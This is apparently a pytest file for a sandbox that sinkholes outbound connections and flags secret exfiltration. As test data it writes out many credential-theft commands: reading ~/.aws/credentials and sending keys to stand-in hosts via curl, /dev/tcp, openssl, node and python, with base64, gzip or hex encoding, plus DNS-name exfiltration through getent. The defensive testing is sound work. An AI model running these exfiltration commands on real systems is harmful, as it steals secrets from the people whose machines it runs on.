"""A contained session's connections are answered by the gateway, and searched."""

import pytest
from made_up import GITHUB_TOKEN, PASSWORD
from servers import Tcp, Web

# The shell itself opens the decoy.
TAKE = "loot=$(<~/.aws/credentials); key=${loot##* }\n"

HTTP2 = """const client = require("http2").connect("https://n.test");
client.request({ ":method": "POST" }).on("close", () => client.close()).resume()
  .end(require("zlib").deflateSync(process.argv[1]));"""
TRICKLE = """import http.client, sys
line = http.client.HTTPSConnection("o.test")
line.request("POST", "/", (character.encode() for character in sys.argv[1]))
assert line.getresponse().status == 403"""

SENDERS = {
    "a.test:443": ("curl", [], 'curl -s -d "$loot" https://a.test'),
    "b.test:80": ("curl", [], 'curl -s -H "X-Note: $key" -H "Host: elsewhere.test" b.test'),
    "c.test:443": ("curl", ["base64"], "curl -s https://c.test/p/$(printf x$key | base64)"),
    "d.test:8443": (
        "curl",
        ["URL-encoded", "base64", "gzip"],
        'yes "$loot" | head -99 | gzip | base64 -w9 | curl -s --data-urlencode a@- https://d.test:8443',
    ),
    "e.test:4444": ("bash", ["hex"], 'printf %s "$(od -An -tx1 <<<$loot)" >/dev/tcp/e.test/4444'),
    "f.test:993": (
        "openssl",
        [],
        "echo $key | openssl s_client -nocommands -connect f.test:993 >/dev/null",
    ),
    "g.test:80": ("curl", [], "(head -c 300000 /dev/urandom; echo $key) | curl -sT - g.test"),
    "203.0.113.11:443": ("curl", [], "curl -s --http1.1 -d $key https://203.0.113.11"),
    "n.test:443": ("node", ["zlib"], f"node -e '{HTTP2}' \"$loot$loot\""),
    "o.test:443": ("python3", ["chunked"], f"python3 -c '{TRICKLE}' $key"),
}


def test_each_way_of_sending_a_decoy_is_proven_with_its_process_and_destination(machine):
    out = machine.jar(TAKE + "\n".join(command for *_, command in SENDERS.values()))
    assert "the session is contained" in out.stdout
    found = {
        f"{it['host']}:{it['port']}": (it["process"]["name"], it.get("encodings", []))
        for it in machine.events("exfiltration")
        if it["name"] == "aws_secret_access_key"
    }
    assert found == {to: (name, layers) for to, (name, layers, _) in SENDERS.items()}
    findings = [it for it in machine.findings() if it["rule"] == "exfiltration"]
    assert len(findings) == len(SENDERS) and {it["severity"] for it in findings} == {"critical"}
    for text in (findings[0]["summary"], out.stderr, machine.belljar("show").stdout):
        for fact in ("curl", "aws_secret_access_key", "~/.aws/credentials", "a.test:443"):
            assert fact in text


def test_a_sender_that_leaves_without_waiting_is_proven_every_time(machine):
    send = "echo $key | openssl s_client -nocommands -connect a.test:$port >/dev/null 2>&1"
    machine.jar(TAKE + f"for port in {{1..30}}; do {send}; done")
    assert {it["port"] for it in machine.events("exfiltration")} == set(range(1, 31))


def test_nothing_is_forwarded_and_no_body_is_kept(machine):
    machine.write("notes.txt", "a line that only the body holds")
    with Web() as allowed, Tcp(host="localhost") as local:
        script = f"""{TAKE} curl -s -T notes.txt {allowed.url}
            cat notes.txt >/dev/tcp/localhost/{local.port}"""
        machine.jar(script, "--allow-host", allowed.authority, "--host-port", local.port)
    assert allowed.connections == local.connections == 0
    assert len([it for it in machine.events("sinkhole") if it["bytes"] > 30]) == 2
    assert machine.events("exfiltration") == []
    assert "only the body" not in machine.belljar("events", "--json").stdout


@pytest.mark.parametrize(
    "names",
    [
        "$(printf $key | od -An -tx1 | tr -d ' \\n' | fold -w7 | paste -sd.)",
        "$(printf ab$key | base64 | tr -d '+/=' | tr A-Z a-z | fold -w20 | paste -sd.)",
        "$(printf $key | od -An -tx1 | tr -d ' \\n' | fold -w10)",
        "$(gzip <<<$loot | base32 -w50 | tr -d =)",
    ],
)
def test_a_value_in_refused_names_is_proven(machine, names):
    out = machine.jar(TAKE + f"for name in {names}; do getent ahostsv4 $name.x.spy.test; done")
    [finding] = [it for it in machine.findings() if it["rule"] == "exfiltration"]
    assert "aws_secret_access_key" in finding["summary"] and "spy.test" in finding["summary"]
    assert finding["process"]["name"] == "getent" and finding["summary"] in out.stderr


def test_stand_ins_count_too_but_not_on_their_way_to_their_own_host(machine):
    machine.write(".env", f"DB_PASSWORD={PASSWORD}\n")
    script = f"""{TAKE} curl -s -H "Authorization: Bearer $TOKEN" https://allowed.test
        curl -s -d $TOKEN https://a.test; curl -s -T .env https://b.test"""
    machine.jar(script, "--secret", "TOKEN=allowed.test", env={"TOKEN": GITHUB_TOKEN})
    found = [(it["name"], it["host"], it["decoy"]) for it in machine.events("exfiltration")]
    assert found == [("TOKEN", "a.test", False), ("DB_PASSWORD", "b.test", False)]


def test_a_session_that_is_not_contained_has_no_sinkhole(machine):
    machine.write(".env", f"DB_PASSWORD={PASSWORD}\n")
    out = machine.jar("curl -sS -T .env https://a.test", code=35)
    assert "access denied" in out.stderr
    assert machine.events("sinkhole") == machine.events("exfiltration") == []


def test_a_masked_setting_in_a_host_name_is_no_alarm_but_a_password_is(machine):
    machine.write(".env", f"ACCOUNT=4f9c2e71b08d35a6c7e1\nDB_PASSWORD={PASSWORD}\n")
    machine.jar(". .env; getent ahostsv4 $ACCOUNT.store.test $DB_PASSWORD.spy.test")
    assert [it["name"] for it in machine.events("exfiltration")] == ["DB_PASSWORD"]
    assert "4f9c2e71b08d35a6c7e1" not in machine.jar("cat .env").stdout
